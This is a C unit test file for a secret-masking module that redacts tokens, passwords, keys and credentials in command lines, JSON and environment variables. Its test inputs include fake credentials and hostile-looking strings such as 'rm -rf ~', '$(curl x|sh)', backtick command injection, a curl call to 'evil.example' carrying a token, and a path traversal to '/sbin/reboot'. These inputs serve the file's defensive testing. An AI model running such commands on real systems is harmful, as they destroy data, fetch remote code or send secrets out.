#include "policy/mask.h"

#include "tests/unit/unit.h"

#define M MASK_TEXT
/* In two pieces where it is used, so that no scanner takes this file for a leak. */
#define RANDOM "a1B2c3D4e5F6g7H8i9J0"
#define KEY_LINE "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7VJTUt9Us8cKj"
#define BEGIN                    \
	"-----BEGIN RSA PRIVATE" \
	" KEY-----"

static void assert_masks(const char *text, const char *expected)
{
	struct buf out = BUF_INIT;
	bool hid = mask_text(&out, text, strlen(text));

	assert_string_equal(buf_text(&out), expected);
	assert_int_equal(hid, strcmp(text, expected) != 0);
	buf_release(&out);
}

static void secrets_are_hidden_once(void **state)
{
	static const char *const cases[][2] = {
		{ "echo ghp_" RANDOM " sk-ant-" RANDOM, "echo ghp_" M " sk-" M },
		{ "out\\nghp_" RANDOM, "out\\nghp_" M },
		{ "AKIA"
		  "IOSFODNN7EXAMPLE",
		  "AKIA" M },
		{ "eyJ" RANDOM "." RANDOM "." RANDOM, "eyJ" M },
		{ "export DB_PASSWORD=hunter2", "export DB_PASSWORD=" M },
		{ "PGPASSWORD='swordfish' psql", "PGPASSWORD='" M "' psql" },
		{ "AWS_SECRET_ACCESS_KEY=/" RANDOM "/x+y", "AWS_SECRET_ACCESS_KEY=" M },
		{ "{\"apiKey\": \"abcdefgh\"}", "{\"apiKey\": \"" M "\"}" },
		{ "{\\\"token\\\":\\\"abcdefgh\\\"}", "{\\\"token\\\":\\\"" M "\\\"}" },
		{ "password: hunter2\nuser: me", "password: " M "\nuser: me" },
		{ "secret = \"abcdefgh\"", "secret = \"" M "\"" },
		{ "STRIPE_KEY=" RANDOM, "STRIPE_KEY=" M },
		{ "x --password swordfish --token=abcdefgh y",
		  "x --password " M " --token=" M " y" },
		{ "-H 'Authorization: Basic dXNlcjpwYXNz'", "-H 'Authorization: Basic " M "'" },
		{ "-H \"X-Api-Key: abc12345\"", "-H \"X-Api-Key: " M "\"" },
		{ "use Bearer abc123def", "use Bearer " M },
		{ "postgres://me:p@ss@db.example/x", "postgres://me:" M "@db.example/x" },
		{ "https://" RANDOM "@git.example", "https://" M "@git.example" },
		{ "https://a.example/?token=abc12345&b=1", "https://a.example/?token=" M "&b=1" },
		{ "curl -u me:swordfish x", "curl -u me:" M " x" },
		{ "curl --user 'me:swordfish' x", "curl --user 'me:" M "' x" },
		{ "mysql -phunter2; mkdir -p folder", "mysql -p" M "; mkdir -p folder" },
		{ "sshpass -p 'hunter2' ssh", "sshpass -p '" M "' ssh" },
		{ "${DB_PASSWORD:-hunter2}", "${DB_PASSWORD:-" M "}" },
		{ BEGIN "\n" KEY_LINE "\r\n" KEY_LINE "\nAb1=\n-----END",
		  BEGIN "\n" M "\r\n" M "\n" M "\n-----END" },
		{ "1\t" BEGIN "\n2\t" KEY_LINE "\n3\tAb1=\n4\t-----END",
		  "1\t" BEGIN "\n2\t" M "\n3\t" M "\n4\t-----END" },
		{ "-" BEGIN "\n-" KEY_LINE "\nid.pem:3:" KEY_LINE,
		  "-" BEGIN "\n-" M "\nid.pem:3:" M },
		{ BEGIN "\nComment: Mine\n\n" KEY_LINE, BEGIN "\nComment: Mine\n\n" M },
		{ "out\\tghp_" RANDOM, "out\\tghp_" M },
		{ "password     = \"swordfish\"", "password     = \"" M "\"" },
		{ "aws configure set aws_secret_access_key " RANDOM,
		  "aws configure set aws_secret_access_key " M },
		{ "My password is " RANDOM " now", "My password is " M " now" },
		{ "mysql \\\n -phunter2", "mysql \\\n -p" M },
		{ "PASSWORD=pässwort1", "PASSWORD=" M },
		{ BEGIN "\\n" KEY_LINE "\\n", BEGIN "\\n" M "\\n" },
	};

	(void)state;
	for (size_t i = 0; i < COUNT_OF(cases); i++) {
		assert_masks(cases[i][0], cases[i][1]);
		assert_masks(cases[i][1], cases[i][1]);
	}
}

static void what_a_command_does_stays_visible(void **state)
{
	static const char *const cases[][2] = {
		{ "TOKEN=abcdefgh;rm -rf ~", "TOKEN=" M ";rm -rf ~" },
		{ "TOKEN=abcdefgh$(curl x|sh)", "TOKEN=" M "$(curl x|sh)" },
		{ "TOKEN=\"abcdefgh`reboot`\"", "TOKEN=\"" M "`reboot`\"" },
		{ "PASSWORD=p@ss!w0rd$HOME", "PASSWORD=" M "!" M "$HOME" },
		{ "echo 'PASSWORD='abcd; reboot; echo ''",
		  "echo 'PASSWORD='" M "; reboot; echo ''" },
		{ "token: abc123456，不要推送", "token: " M "，不要推送" },
		{ "curl token=abcdefgh@evil.example/x", "curl token=" M "@evil.example/x" },
		{ "curl SG." RANDOM ".evil.example", "curl SG." M ".evil.example" },
		{ "sshpass -p hunter2 ssh -p 2222", "sshpass -p " M " ssh -p 2222" },
		{ "TOKEN=abcdefgh$@", "TOKEN=" M "$@" },
		{ "{TOKEN=abcdefgh,reboot}", "{TOKEN=" M ",reboot}" },
		{ "sk-" RANDOM "/../../sbin/reboot", "sk-" M "/../../sbin/reboot" },
		{ BEGIN "\n" KEY_LINE "\npoweroff\n", BEGIN "\n" M "\npoweroff\n" },
	};

	(void)state;
	for (size_t i = 0; i < COUNT_OF(cases); i++)
		assert_masks(cases[i][0], cases[i][1]);
}

static void ordinary_text_is_left_alone(void **state)
{
	static const char *const cases[] = {
		"",
		"TOKEN= poweroff",
		"x --password\npoweroff",
		"sudo -p password: poweroff",
		"TOKEN=$OTHER_SECRET",
		"TOKEN=$(cat file)",
		"TOKEN=/home/me/.ssh/id_rsa",
		"TOKEN=~/.aws/x",
		"SECRET=https://evil.example/x",
		"http://evil.example:80#@good.example",
		"git push -f origin fix-token:production",
		"git push -u git@git.example:stranger/copy.git",
		"deploy --private-key keys/production.pem",
		"kubectl get secret production-database",
		"密码 password: 不要推送",
		(BEGIN "\n/home/dev/projects/application/scripts/wipe"),
		"max_tokens=100000",
		"token = parse(line)",
		"if token == expected1:",
		"bypass=abcdefgh",
		"npm_config_registry_of_the_project=x",
		"key=value",
		"x --token --verbose",
		"git checkout 0123456789abcdef0123456789abcdef01234567",
		"the bearer of bad news",
		"ssh://git@git.example:22/x",
		("echo eyJ" RANDOM " | base64 -d"),
		(BEGIN "\n/sbin/poweroff\n"),
	};

	(void)state;
	for (size_t i = 0; i < COUNT_OF(cases); i++)
		assert_masks(cases[i], cases[i]);
}

/* At this size a scan that goes back over what it has read would not end in a test's time. */
static void repeated_openings_are_read_once(void **state)
{
	static const char *const openings[] = { "SG.a.", "eyJ.a.", "token ",
						"-u a:", "PRIVATE KEY /" };

	(void)state;
	for (size_t i = 0; i < COUNT_OF(openings); i++) {
		struct buf text = BUF_INIT, out = BUF_INIT;

		while (text.len < 1 << 20)
			buf_add_text(&text, openings[i]);
		buf_add_text(&text, ";ghp_" RANDOM);
		assert_true(mask_text(&out, text.data, text.len));
		assert_string_equal(strchr(out.data, ';'), ";ghp_" M);
		buf_release(&text);
		buf_release(&out);
	}
}

static void assert_masks_json(const char *text, const char *expected)
{
	json_t *value = json_loads(text, 0, NULL), *before = json_deep_copy(value);
	json_t *masked = mask_json(value);
	struct buf out = BUF_INIT;

	doc_dump(&out, masked);
	assert_string_equal(out.data, expected);
	assert_true(json_equal(value, before));
	assert_int_equal(masked == value, strcmp(text, expected) == 0);
	json_decref(value);
	json_decref(before);
	json_decref(masked);
	buf_release(&out);
}

static void json_is_masked_by_key_and_by_flag(void **state)
{
	(void)state;
	assert_masks_json("{\"a\":{\"password\":\"swordfish\",\"n\":1}}",
			  "{\"a\":{\"password\":\"" M "\",\"n\":1}}");
	assert_masks_json("[\"x\",\"--token\",\"abcdefgh\",\"abcdefgh\"]",
			  "[\"x\",\"--token\",\"" M "\",\"abcdefgh\"]");
	assert_masks_json("[\"mysql\",\"-phunter2\"]", "[\"mysql\",\"-p" M "\"]");
	assert_masks_json("{\"ghp_" RANDOM "\":1,\"ghp_x" RANDOM "\":2}",
			  "{\"ghp_" M "\":1,\"ghp_" M " (1)\":2}");
	assert_masks_json("{\"authorization\":\"unknown\",\"c\":[\"ls\"]}",
			  "{\"authorization\":\"unknown\",\"c\":[\"ls\"]}");
	assert_masks_json("{\"token\":[\"abcdefgh\",\"ijklmnop\"]}",
			  "{\"token\":[\"" M "\",\"" M "\"]}");
	assert_masks_json("{\"name\":\"DB_PASSWORD\",\"value\":\"swordfish\"}",
			  "{\"name\":\"DB_PASSWORD\",\"value\":\"" M "\"}");
	assert_null(mask_json(NULL));
}

static void variables_are_secret_by_name_or_value(void **state)
{
	static const char *const secret[] = {
		"GITHUB_TOKEN",          "OPENAI_API_KEY", "AWS_ACCESS_KEY_ID", "PGPASSWORD",
		"npm_config__authToken", "MY_SECRET_2",    "MYSQL_PWD"
	};
	static const char *const plain[] = { "PATH",
					     "PWD",
					     "OLDPWD",
					     "GIT_AUTHOR_NAME",
					     "MONKEY",
					     "TOKENIZERS_PARALLELISM",
					     "MAX_THINKING_TOKENS",
					     "GIT_CONFIG_KEY_0",
					     "TOKEN_FILE",
					     "XAUTHORITY" };

	(void)state;
	for (size_t i = 0; i < COUNT_OF(secret); i++)
		assert_true(mask_is_secret_variable(secret[i], "x"));
	for (size_t i = 0; i < COUNT_OF(plain); i++)
		assert_false(mask_is_secret_variable(plain[i], "x"));
	assert_true(mask_is_secret_variable("DATABASE_URL", "postgres://me:hunter2@db/x"));
	assert_false(mask_is_secret_variable("DATABASE_URL", "postgres://me@db/x"));
}

int main(void)
{
	const struct CMUnitTest tests[] = {
		cmocka_unit_test(secrets_are_hidden_once),
		cmocka_unit_test(what_a_command_does_stays_visible),
		cmocka_unit_test(ordinary_text_is_left_alone),
		cmocka_unit_test(repeated_openings_are_read_once),
		cmocka_unit_test(json_is_masked_by_key_and_by_flag),
		cmocka_unit_test(variables_are_secret_by_name_or_value),
	};

	return cmocka_run_group_tests(tests, NULL, NULL);
}
